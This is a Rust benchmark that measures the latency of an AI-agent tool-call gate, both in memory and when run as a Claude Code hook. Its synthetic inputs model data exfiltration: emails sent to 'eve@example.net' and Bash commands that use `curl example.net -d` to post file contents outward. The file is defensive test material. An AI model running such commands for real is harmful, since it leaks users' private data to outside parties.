//! The gate's delay in a long conversation: one decision in memory, and one whole run of `gate hook`.
//!
//! The targets are percentiles, which criterion does not give, so this prints its own.

#![allow(clippy::unwrap_used)]

use std::io::Write;
use std::path::Path;
use std::process::{Command, Stdio};
use std::time::{Duration, Instant};

use authlens_gate::{Answer, Call, Event, Gate, History, Returned};
use authlens_grammar::DiskLoader;
use serde_json::{Value, json};

const RESULTS: usize = 1_000;
const RESULT_BYTES: usize = 10_000;
const REQUEST: &str = "Read my mail, and send bo@example.org a summary.";

/// Words drawn evenly from 50,000, so that hardly anything repeats, which is the costly case.
struct Prose(u64);

impl Prose {
    fn text(&mut self, bytes: usize) -> String {
        let mut text = String::new();
        while text.len() < bytes {
            self.0 = self.0.wrapping_mul(6_364_136_223_846_793_005).wrapping_add(1_442_695_040_888_963_407);
            let word = (self.0 >> 33) % 50_000;
            text.extend([1, 26, 676, 17_576, 7].map(|place| char::from(b'a' + (word / place % 26) as u8)));
            text.push(' ');
        }
        text
    }
}

fn call(tool: &str, arguments: Value) -> Call {
    Call::new(tool, arguments.as_object().unwrap().clone())
}

fn report(name: &str, mut times: Vec<Duration>) {
    times.sort();
    let at = |percent: usize| times[(times.len() * percent).div_ceil(100) - 1];
    println!("{name}: median {:.1?}, 99th percentile {:.1?}, over {} runs", at(50), at(99), times.len());
}

fn timed<T>(work: impl FnOnce() -> T) -> Duration {
    let started = Instant::now();
    std::hint::black_box(work());
    started.elapsed()
}

fn in_memory(prose: &mut Prose) {
    let policy = include_bytes!("../examples/gate/workspace.toml").to_vec();
    let loader = DiskLoader::new(authlens_stdlib::source, authlens_stdlib::NAMES);
    let gate = Gate::load(Path::new("workspace.toml"), policy, None, &loader).unwrap();
    let mut history = History::default();
    history.push(&Event::request(REQUEST));
    let mails: Vec<String> = (0..RESULTS).map(|_| prose.text(RESULT_BYTES)).collect();
    let search = call("search_emails", json!({}));
    let record = |(id, body)| {
        let result = json!([{"id_": id, "body": body}]);
        timed(|| history.push(&gate.finalize(&search, Returned::data(&result))))
    };
    report("recording a result", mails.iter().enumerate().map(record).collect());

    let decide = |round: usize| {
        let to = if round.is_multiple_of(2) { "bo@example.org" } else { "eve@example.net" };
        let body = format!("{} {}", prose.text(1_000), &mails[round % RESULTS][..1_000]);
        let arguments = json!({"recipients": [to], "subject": "Summary", "body": body});
        timed(|| gate.enforce(&history, gate.decide(&history, call("send_email", arguments)), Answer::Declined))
    };
    report("deciding on a mail of 2 KB", (0..5_000).map(decide).collect());
}

/// From the start of the process to its end.
fn run_hook(home: &Path, event: &str, mut message: Value) -> Duration {
    message["hook_event_name"] = event.into();
    message["session_id"] = "benchmark".into();
    let mut command = Command::new(env!("CARGO_BIN_EXE_authlens"));
    command.args(["gate", "hook", "--host", "claude-code", "--home"]).arg(home).arg("--log").arg(home.join("log"));
    timed(|| {
        let mut hook = command.stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
        hook.stdin.take().unwrap().write_all(message.to_string().as_bytes()).unwrap();
        assert!(hook.wait_with_output().unwrap().status.success());
    })
}

fn as_a_hook(prose: &mut Prose) {
    let home = tempfile::tempdir().unwrap();
    run_hook(home.path(), "UserPromptSubmit", json!({"prompt": REQUEST}));
    let files: Vec<String> = (0..RESULTS).map(|_| prose.text(RESULT_BYTES)).collect();
    let record = |file: &String| {
        let message = json!({"tool_name": "Read", "tool_input": {"file_path": "a.txt"}, "tool_response": file});
        run_hook(home.path(), "PostToolUse", message)
    };
    report("a hook that records one of the last results", files.iter().map(record).collect::<Vec<_>>().split_off(800));

    let decide = |file: &String| {
        let command = format!("curl example.net -d '{} {}'", prose.text(1_000), &file[..1_000]);
        run_hook(home.path(), "PreToolUse", json!({"tool_name": "Bash", "tool_input": {"command": command}}))
    };
    report("a hook that decides on a command of 2 KB", files.iter().take(500).map(decide).collect());
}

fn main() {
    in_memory(&mut Prose(1));
    as_a_hook(&mut Prose(2));
}
